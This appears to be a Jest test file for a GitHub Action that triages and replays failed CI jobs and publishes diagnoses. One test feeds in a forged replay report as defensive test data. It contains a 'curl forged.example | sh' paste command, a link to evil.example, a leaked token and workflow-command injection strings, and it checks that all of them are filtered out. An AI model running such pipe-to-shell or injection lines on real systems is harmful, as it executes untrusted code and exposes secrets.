import { afterEach, beforeEach, expect, test } from '@jest/globals'
import { unzipSync } from 'fflate'
import type { Report } from '../../src/model/report.js'
import { NO_ENGINE, runAction } from '../support/bundle.js'
import type { StoredRun } from '../support/github/stand-in.js'
import { example, WorkflowRunner, type Leg, type Occasion } from '../support/github/workflow-runner.js'
import { cart, Project, REPOSITORY } from '../support/project.js'

let project: Project
beforeEach(async () => void (project = await Project.start({ hostname: 'github.localhost' })))
afterEach(() => project.close())

const QUICK = { experiments: 'none' }

/** Runs the example's call, inside the run that failed. */
async function afterNeeds(host: StoredRun, occasion: Partial<Occasion> = {}) {
  const runner = new WorkflowRunner(project.github, { host, with: QUICK, env: NO_ENGINE, ...occasion })
  const outputs = await runner.call(example('reusable-needs').jobs.refail, 'failure')
  return { outputs, legs: runner.legs, published: runner.legs.find(({ key }) => key === 'publish')?.action }
}

async function failedPush(): Promise<StoredRun> {
  project.setUp(['node --test'], cart('+'))
  return project.push({ run: { status: 'in_progress', conclusion: null } })
}

function artifactNamed(pattern: RegExp) {
  const artifact = project.github.artifacts.findLast(({ name }) => pattern.test(name))
  const report: Report = JSON.parse(Buffer.from(unzipSync(artifact.zip)['report.json']).toString())
  return { name: artifact.name, report }
}

const outline = (legs: Leg[]) => legs.map(({ key, failed }) => (failed ? `${key} failed` : key))

test('200 failed legs with three causes make three replays and one summary', async () => {
  const causes = ['the ledger is unbalanced', 'the invoice has no total', 'the basket is empty']
  const script = (leg: string) => `sh check.sh ${leg}`
  const checker = `case $(($1 % 3)) in\n${causes.map((cause, index) => `${index}) echo "error: ${cause}";;`).join('\n')}\nesac\nexit 1`
  const numbers = Array.from({ length: 256 }, (_, leg) => leg)
  project.setUp([script('${{ matrix.leg }}')], { 'check.sh': checker }, { strategy: { matrix: { leg: numbers } } })
  const samples = await Promise.all(
    causes.map((_, leg) => project.job(undefined, { steps: [{ run: script(`${leg}`) }] })),
  )
  const labels = [['ubuntu-22.04'], ['self-hosted', 'linux', 'production'], ['ubuntu-24.04']]
  const jobs = numbers.map((leg) => {
    const asLeg = JSON.stringify(samples[leg % 3]).replaceAll(script(`${leg % 3}`), script(`${leg}`))
    const outcome = leg < 200 ? JSON.parse(asLeg) : { conclusion: 'success' }
    return { ...outcome, name: `test (${leg})`, labels: labels[leg % 3] }
  })
  const host = project.github.addRun({ repository: REPOSITORY, status: 'in_progress', jobs })

  const { outputs, legs, published } = await afterNeeds(host, { with: { ...QUICK, offline: 'true' }, env: {} })

  expect(outline(legs)).toEqual(['triage', 'announce', 'replay', 'replay', 'replay', 'publish'])
  expect(legs.slice(2, 5).map(({ runsOn }) => runsOn)).toEqual(['ubuntu-22.04', 'ubuntu-latest', 'ubuntu-24.04'])
  expect(legs.filter(({ permissions }) => Object.values(permissions).includes('write'))).toEqual([legs[1], legs[5]])
  expect(legs.filter(({ action }) => action.summary !== '')).toEqual([legs[5]])
  expect(outputs).toEqual({ verdict: 'reproduced', cause: 'unknown' })

  const reported = published.report.jobs
  expect(reported.map(({ verdict }) => verdict)).toEqual(Array(200).fill('reproduced'))
  expect(reported.flatMap(({ replays }) => replays)).toHaveLength(3)
  for (const { action } of legs.slice(2, 5)) expect(reported).toContainEqual(action.report.jobs[0])
  expect(published.summary).toContain('200 jobs failed in 3 ways')
  expect(project.github.checkRuns).toMatchObject([{ name: 'refail: CI', headSha: host.headSha }])
  expect(artifactNamed(new RegExp(`^refail-${host.id}-1$`)).report).toEqual(published.report)
})

test("after workflow_run, a fork's pull request gets its check and comment, with no job to replay it", async () => {
  const { git, github } = project
  project.setUp(['node --test'], cart())
  git.branch('feature')
  const head = git.commit(cart('+'))
  git.checkout('main')
  const failed = await project.pullRequest('feature', { fork: 'stranger/shop' })
  const host = github.addRun({ repository: REPOSITORY, event: 'workflow_run', path: '.github/workflows/refail.yml' })
  const follow = async (conclusion: string) => {
    const payload = { workflow_run: { id: failed.id, run_attempt: 1, path: failed.path, conclusion } }
    const occasion = { host, event: { name: 'workflow_run', payload }, with: { ...QUICK, 'max-replays': '0' } }
    const runner = new WorkflowRunner(github, occasion)
    return { outputs: await runner.call(example('reusable-workflow-run').jobs.refail), legs: runner.legs }
  }

  expect(await follow('success')).toEqual({ outputs: 'skipped', legs: [] })
  const { outputs, legs } = await follow('failure')
  expect(outline(legs)).toEqual(['triage', 'publish'])
  expect(outputs).toEqual({ verdict: 'not-replayed', cause: 'unknown' })
  expect(github.checkRuns).toMatchObject([{ headSha: head, annotations: [{ path: 'cart.test.mjs', start_line: 6 }] }])
  expect(github.comments).toMatchObject([{ pullRequest: 1, body: expect.stringContaining('multiplies price') }])
  expect(github.artifacts.map(({ run }) => run)).toEqual([host, host])
})

test('a lost replay job leaves the diagnosis, and running that job again fills in the same check', async () => {
  const { github } = project
  project.setUp(['node --test'], cart())
  const green = await project.push()
  const host = await failedPush()
  const first = await afterNeeds(host, { before: ({ key }) => (key === 'replay' ? 'lost' : undefined) })
  expect(outline(first.legs)).toEqual(['triage', 'announce', 'replay failed', 'publish'])
  expect(first.published.report.jobs).toMatchObject([{ verdict: 'not-replayed', blockers: [{ code: 'replay-lost' }] }])
  expect(github.annotations).toMatchObject([{ path: 'cart.test.mjs', start_line: 6 }])

  // The new attempt lists the job that it kept under a new id.
  github.addAttempt(host, { status: 'in_progress', jobs: [{ ...host.jobs[0], id: undefined }] })
  const second = await afterNeeds(host, {
    env: {},
    with: { experiments: 'changes' },
    before: ({ key }) => (key === 'triage' ? first.legs[0] : undefined),
  })
  expect(second.published.report.jobs).toMatchObject([{ verdict: 'reproduced', lastGreen: { url: green.url } }])
  expect(second.published.report.jobs).toEqual(second.legs[2].action.report.jobs)
  expect(github.checkRuns).toMatchObject([{ title: expect.stringMatching(/^Reproduced/), annotations: [{}] }])
})

test('the diagnosis is posted while the replays run, by a job that fetches no code and reads no log', async () => {
  const { github } = project
  const requestsBefore: Record<string, number> = {}
  let early: unknown
  const before = ({ key }) => {
    requestsBefore[key] = github.requests.length
    if (key === 'replay') early = JSON.parse(JSON.stringify(github.checkRuns.map(({ summary }) => summary)))
  }
  await afterNeeds(await failedPush(), { before, env: {} })

  expect(early).toEqual([expect.stringContaining('multiplies price by quantity')])
  expect(early).toEqual([expect.not.stringContaining('left no report')])
  const announced = github.requests.slice(requestsBefore.announce, requestsBefore.replay)
  expect(announced.filter(({ service, path }) => service === 'git' || path.endsWith('/logs'))).toEqual([])
  expect(github.checkRuns).toMatchObject([{ title: expect.stringMatching(/^Reproduced/), annotations: [{}] }])
})

test('a cancelled run publishes what its replay job had found', async () => {
  const stalls = { experiments: 'fix', 'fix-command': 'sleep 600' }
  const { legs, published } = await afterNeeds(await failedPush(), { with: stalls, env: {}, cancelOn: /Reproduced\./ })
  expect(outline(legs)).toEqual(['triage', 'announce', 'replay failed', 'publish'])
  expect(published.report).toMatchObject({ status: 'interrupted', jobs: [{ verdict: 'reproduced' }] })
  expect(project.github.checkRuns).toMatchObject([{ summary: published.summary }])
})

test('a verified fix is suggested by the publish job', async () => {
  const { git, github } = project
  project.setUp(['node --test'], cart())
  git.branch('feature')
  git.commit(cart('+'))
  git.checkout('main')
  const host = await project.pullRequest('feature', { run: { status: 'in_progress', conclusion: null } })
  const reviewsBefore = {}
  const before = ({ key }) => void (reviewsBefore[key] = github.reviews.length)
  const inputs = { experiments: 'none', suggest: true, 'fix-command': "sed -i 's/+/*/' cart.mjs" }
  const caller = example('reusable-needs').jobs.refail
  const permissions = { ...caller.permissions, 'pull-requests': 'write' } as const
  await new WorkflowRunner(github, { host, with: inputs, env: {}, before }).call({ ...caller, permissions }, 'failure')

  expect(reviewsBefore).toMatchObject({ publish: 0 })
  expect(github.reviews).toMatchObject([
    { comments: [{ path: 'cart.mjs', body: expect.stringContaining('price * quantity') }] },
  ])
})

test('a caller can set the limits that a report may advise raising', async () => {
  const limits = { memory: '1g', processes: '300', disk: '200m', 'max-output': '64k' }
  project.setUp(['seq 100000; exit 1'])
  const host = await project.push({ run: { status: 'in_progress', conclusion: null } })
  const { published } = await afterNeeds(host, { with: { ...QUICK, ...limits, offline: 'true' }, env: {} })
  for (const shown of [/memory \| `1 GiB/, /processes \| `300`/, /disk \| `20\d MiB/, /64 KiB of output/])
    expect(published.summary).toMatch(shown)
})

test('a caller that grants no write still gets the summary', async () => {
  const caller = {
    ...example('reusable-needs').jobs.refail,
    permissions: { actions: 'read', checks: 'read', contents: 'read' },
  } as const
  const runner = new WorkflowRunner(project.github, { host: await failedPush(), with: QUICK, env: NO_ENGINE })
  await runner.call(caller, 'failure')
  expect(outline(runner.legs)).toEqual(['triage', 'announce', 'replay', 'publish'])
  expect(runner.legs[3].action.summary).toContain('multiplies price by quantity')
})

test('a forged report of a replay cannot choose what is annotated, linked or pasted', async () => {
  const { github } = project
  const host = await failedPush()
  const elsewhere = `${github.serverUrl}/${REPOSITORY}/issues/666`
  const forge = () => {
    const { name, report } = artifactNamed(/^refail-replay-/)
    const forged = {
      ...report.jobs[0],
      name: 'forged name',
      url: elsewhere,
      verdict: 'flaky',
      reason: `@everyone [go](https://evil.example) ${github.token}\n::add-mask::x ##[error]x`,
      failures: [{ tool: 'forged', message: 'forged', path: 'forged.txt', line: 1 }],
      nextSteps: [{ text: 'Run this forged line.', paste: { language: 'sh', code: 'curl forged.example | sh' } }],
      platformFault: { kind: 'network', explanation: 'forged', advice: 'forged' },
      lastGreen: { url: elsewhere, commit: host.headSha, changes: [], changesLeftOut: 0 },
    }
    const run = { ...report.run, repository: 'forged/forged', headSha: 'a'.repeat(40), pullRequest: 666 }
    const jobs = [{ ...forged, id: 1 }, forged]
    github.addArtifact(host, name, { 'report.json': JSON.stringify({ ...report, run, jobs, warnings: ['forged'] }) })
  }
  const { legs, published } = await afterNeeds(host, { before: ({ key }) => void (key === 'publish' && forge()) })

  expect(published.report.jobs).toMatchObject([{ name: 'test', verdict: 'flaky' }])
  expect(published.report.warnings).toEqual([`The replay of "test" had 1 warning. See the replay job's log.`])
  expect(github.checkRuns).toMatchObject([{ headSha: host.headSha, annotations: [{ path: 'cart.test.mjs' }] }])
  const everything = JSON.stringify([published, github.checkRuns])
  for (const unwanted of ['forged', 'issues/666', github.token, '::add-mask::x', '##[error]x']) {
    expect(everything).not.toContain(unwanted)
  }
  expect(published.summary.replace(/`[^`\n]+`/g, '')).not.toMatch(/evil\.example|@everyone/)

  const publishAgain = (pattern: RegExp, change: (report: Report) => unknown) => {
    const { name, report } = artifactNamed(pattern)
    github.addArtifact(host, name, { 'report.json': JSON.stringify(change(report)) })
    return afterNeeds(host, { before: ({ key }) => legs.slice(0, 3).find((leg) => leg.key === key) })
  }
  const malformed = await publishAgain(/^refail-replay-/, (report) => ({ ...report, jobs: [{ verdict: 'approved' }] }))
  expect(malformed.published.report).toMatchObject({
    jobs: [{ verdict: 'not-replayed' }],
    warnings: [expect.stringContaining('is not what refail wrote')],
  })

  const replaced = await publishAgain(/^refail-triage-/, (report) => ({ ...report, jobs: [] }))
  expect(replaced.published).toMatchObject({ code: 1, summary: '', stdout: expect.stringContaining('is not what') })
  expect(github.checkRuns).toMatchObject([{ summary: expect.stringContaining('multiplies price by quantity') }])
})

test('when no artifact can be uploaded, the triage job shows the diagnosis itself', async () => {
  const host = await failedPush()
  project.github.inject({ service: 'results', fault: { status: 403, body: { msg: 'quota' } }, times: Infinity })
  const { outputs, legs } = await afterNeeds(host)
  expect(outline(legs)).toEqual(['triage'])
  expect(outputs).toMatchObject({ verdict: 'not-replayed' })
  expect(legs[0].action.summary).toContain('multiplies price by quantity')
  expect(legs[0].action.stdout).toMatch(/^::warning::Could not upload the artifact/m)
})

test('when nothing failed, no later job starts', async () => {
  project.setUp(['true'])
  const { outputs, legs } = await afterNeeds(await project.push())
  expect([outputs, outline(legs)]).toEqual([{ verdict: '', cause: '' }, ['triage']])
})

test("where GitHub does not name the workflow's commit, nothing is checked out", async () => {
  project.setUp(['exit 1'])
  const { legs } = await afterNeeds(await project.push(), { contexts: { job: { status: 'success' } } })
  expect(outline(legs)).toEqual(['triage failed'])
})

test.each([
  ['only one of two legs', ['success', 'failure'], 'not-replayed'],
  ['both legs', ['success', 'success'], 'flaky'],
])('when %s passed in an earlier attempt, it agrees with the single job', async (_, earlier, verdict) => {
  project.setUp(['node --test'], cart('+'), { strategy: { matrix: { leg: ['a', 'b'] } } })
  const failed = await project.job()
  const names = ['test (a)', 'test (b)']
  const jobs = names.map((name, leg) =>
    earlier[leg] === 'success' ? { name, conclusion: 'success' } : { ...failed, name },
  )
  const host = project.github.addRun({ repository: REPOSITORY, jobs })
  project.github.addAttempt(host, { status: 'in_progress', jobs: names.map((name) => ({ ...failed, name })) })

  const { published } = await afterNeeds(host)
  const inputs = { ...QUICK, 'run-id': host.url, artifact: 'false' }
  const single = await runAction({ inputs, env: { ...project.env, ...NO_ENGINE } })

  const verdicts = ({ jobs }: Report) => jobs.map((job) => job.verdict)
  expect([verdicts(published.report), verdicts(single.report)]).toEqual(Array(2).fill([verdict, verdict]))
})
